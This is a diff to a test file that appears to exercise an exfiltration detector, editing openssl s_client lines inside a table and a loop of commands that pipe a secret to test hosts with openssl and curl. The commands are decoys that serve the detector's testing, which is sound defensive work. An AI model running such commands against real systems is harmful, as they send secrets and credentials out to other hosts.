@@ -28,7 +28,7 @@ SENDERS = {
     "f.test:993": (
         "openssl",
         [],
-        "echo $key | openssl s_client -connect f.test:993 >/dev/null",
+        "echo $key | openssl s_client -nocommands -connect f.test:993 >/dev/null",
     ),
     "g.test:80": ("curl", [], "(head -c 300000 /dev/urandom; echo $key) | curl -sT - g.test"),
     "203.0.113.11:443": ("curl", [], "curl -s --http1.1 -d $key https://203.0.113.11"),
@@ -54,7 +54,7 @@ def test_each_way_of_sending_a_decoy_is_proven_with_its_process_and_destination(
 
 
 def test_a_sender_that_leaves_without_waiting_is_proven_every_time(machine):
-    send = "echo $key | openssl s_client -connect a.test:$port >/dev/null 2>&1"
+    send = "echo $key | openssl s_client -nocommands -connect a.test:$port >/dev/null 2>&1"
     machine.jar(TAKE + f"for port in {{1..30}}; do {send}; done")
     assert {it["port"] for it in machine.events("exfiltration")} == set(range(1, 31))
 
